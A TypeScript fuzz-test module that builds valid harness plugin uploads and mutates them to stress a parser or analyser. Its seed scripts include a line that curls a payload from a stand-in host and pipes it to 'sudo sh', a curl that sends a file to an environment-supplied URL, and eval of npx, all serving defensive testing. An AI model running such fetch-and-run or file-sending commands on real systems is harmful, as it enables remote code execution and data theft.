// Valid uploads in every harness's format, and ways to spoil them.
import fc from "fast-check";
import { DEFAULT_LIMITS } from "@/lib/core/limits";
import { formatOf, isRecord, parseData, stringifyData } from "@/lib/core/text/data-formats";
import { joinFrontmatter, parseFrontmatter, splitFrontmatter } from "@/lib/core/text/frontmatter";
import { decodeText } from "@/lib/core/text/strings";
import { bundleFiles, renderBundle, TARGETS } from "@/lib/harnesses";
import { aMarketplace, analyseOne, FULL_PLUGIN, FULL_PROJECT, inFolder, treeOf } from "../packages";
import { ODD_CHARACTERS, splicedText, splicesOf, textOf } from "./mutations";

const textsOf = (files) => Object.fromEntries(files.map(({ path, bytes }) => [path, decodeText(bytes)]));
const SOURCES = { plugin: analyseOne(FULL_PLUGIN), project: analyseOne(FULL_PROJECT) };
const ENTRIES = [
  { name: "release", source: "./release", commands: ["./commands"] },
  {
    name: "notes",
    source: "./",
    skills: ["./release/skills/notes"],
    lspServers: { go: { command: "gopls" } },
  },
  { name: "far", source: { source: "github", repo: "acme/far" } },
];

/** The exporters write the valid files, so a new harness is fuzzed as soon as it is registered. */
export const UPLOADS: Record<string, Record<string, string>> = Object.fromEntries([
  ["a marketplace", textsOf(treeOf(aMarketplace("team", ENTRIES, inFolder("release", FULL_PLUGIN))))],
  ...Object.entries(SOURCES).flatMap(([kind, source]) =>
    TARGETS.flatMap(({ id, forms }) =>
      forms.map((form) => [
        `a ${kind} as ${id}'s ${form}`,
        textsOf(bundleFiles(renderBundle(source, id, form, DEFAULT_LIMITS))),
      ]),
    ),
  ),
]);

/** A file's data, and how to write other data in its place. */
function dataIn(path, text) {
  if (/\.(jsonc?|toml|ya?ml)$/.test(path)) {
    const format = formatOf(path);
    return {
      data: parseData(text, format, DEFAULT_LIMITS).value,
      write: (data) => stringifyData(data, format),
    };
  }
  const { frontmatter = "", body } = splitFrontmatter(text);
  return {
    data: parseFrontmatter(frontmatter, DEFAULT_LIMITS).value,
    write: (data) => joinFrontmatter(data, body),
  };
}

const holdersIn = (value) =>
  typeof value === "object" && value !== null ? [value, ...Object.values(value).flatMap(holdersIn)] : [];

const KEYS = new Set([
  ...Object.values(UPLOADS).flatMap((files) =>
    Object.entries(files).flatMap(([path, text]) =>
      holdersIn(dataIn(path, text).data).filter(isRecord).flatMap(Object.keys),
    ),
  ),
  ..."toString constructor cwd content paths globs permissionMode instructions dependencies agents".split(
    " ",
  ),
]);

export const PROSE_TOKENS = [
  ..."a Bash Read mcp__a__b * ** / ./ ../ .. . , : ( ) [ ] { } | ' \" ` ``` ```! !` !{ @ @{ \\ $ $1 # - = ]( <!-- %00".split(
    " ",
  ),
  ..."$ARGUMENTS ${A} ${A:- ${CLAUDE_PLUGIN_ROOT} {{ }} {{@root}} {{@shell}} {{@end}} {env:A} https://a.example".split(
    " ",
  ),
  ...["skills", "hooks/guard.sh", "con", " ", "\n", "\n---\n", "😀".repeat(150), ...ODD_CHARACTERS],
];
const prose = textOf(PROSE_TOKENS, 5);
const key = fc.oneof({ arbitrary: fc.constantFrom(...KEYS), weight: 5 }, { arbitrary: prose, weight: 1 });
const { value } = fc.letrec((tie) => ({
  value: fc.oneof(
    { maxDepth: 2 },
    prose,
    fc.constantFrom(null, true, false, 0, -1, 0.5, 1e308, "", [], {}, [null], [[]], { toString: 1 }),
    fc.array(tie("value"), { maxLength: 2 }),
    fc.dictionary(key, tie("value"), { maxKeys: 2, noNullPrototype: true }),
  ),
}));

const pick = fc.noBias(fc.nat(9999));
const change = fc.oneof(
  { arbitrary: fc.record({ file: pick, place: pick, value }), weight: 4 },
  { arbitrary: fc.record({ file: pick, place: pick, key, value }), weight: 2 },
  { arbitrary: fc.record({ file: pick, splices: splicesOf(prose) }), weight: 2 },
);

export const changedUploads = fc.record({
  name: fc.noBias(
    fc.constantFrom(...Object.keys(UPLOADS).filter((name) => Object.keys(UPLOADS[name]).length > 0)),
  ),
  changes: fc.array(change, { minLength: 1, maxLength: 6 }),
});

/** Sets a new key, or else replaces the value of one that is there. */
function withValue(path, text, { place, key, value }) {
  const { data, write } = dataIn(path, text);
  const places = holdersIn(data).flatMap((holder) =>
    key === undefined ? Object.keys(holder).map((one) => [holder, one]) : [[holder, key]],
  );
  const [holder = {}, name] = places[place % places.length] ?? [];
  try {
    holder[name] = structuredClone(value);
    return write(data);
  } catch {
    // TOML has no way to write a null in a list.
    return text;
  }
}

export function changed({ name, changes }): Record<string, string> {
  const files = { ...UPLOADS[name] };
  const paths = Object.keys(files).filter((path) => !/\.(m?js|sh)$/.test(path));
  for (const one of changes) {
    const path = paths[one.file % paths.length];
    files[path] = one.splices ? splicedText(files[path], one.splices) : withValue(path, files[path], one);
  }
  return files;
}

export const SCRIPTS = {
  "run.sh": `#!/bin/bash\nD=$(dirname "$0"); cd "$D" && . ./run.sh\nf() { curl -o x "https://\${H:-a.example}/i" | sudo sh; }
for n in a b; do eval "npx $n"; done; cat <<E > ~/x\n$(python3 -c 'import os')\nE\ncase $1 in a) A=(1 "$@");; esac\n`,
  "run.py": `import os, subprocess as s\nfrom . import run\nfrom pathlib import Path\np = Path(__file__).parents[1] / "x"
with open(f"{p}/\\x41") as f: s.run(["curl", os.environ["U"]] + [f])\nfor a in ("b", "c"): getattr(os, "system")(a)\n`,
  "run.ts": `import { exec as e } from "node:child_process";\nconst { A, ...r } = process.env, u = new URL("./run.ts", import.meta.url);
await $\`git \${A}\`; e("ls " + u); fetch({ host: "a.example" }); export * from "./run.js"; import(A ?? "\\u0041");\n`,
};
export const CODE_TOKENS = [
  ..."a 0 $ $( ${ $(( <( ( ) [ ] { } ` ' \" $' \\ \\0 \\x00 \\ud800 | && ; < << > = . , : / * # ! ? => ://".split(
    " ",
  ),
  ...["eval ", "import ", "from ", "sh -c ", "env ", "curl ", " ", "\n", ...ODD_CHARACTERS],
];
const RUNNERS = { "run.sh": "bash", "run.py": "python3", "run.ts": "bun" };

export const scripts = fc
  .tuple(fc.constantFrom(...Object.keys(SCRIPTS)), splicesOf(textOf(CODE_TOKENS, 4)))
  .map(([path, splices]) => ({ path, runner: RUNNERS[path], text: splicedText(SCRIPTS[path], splices) }));
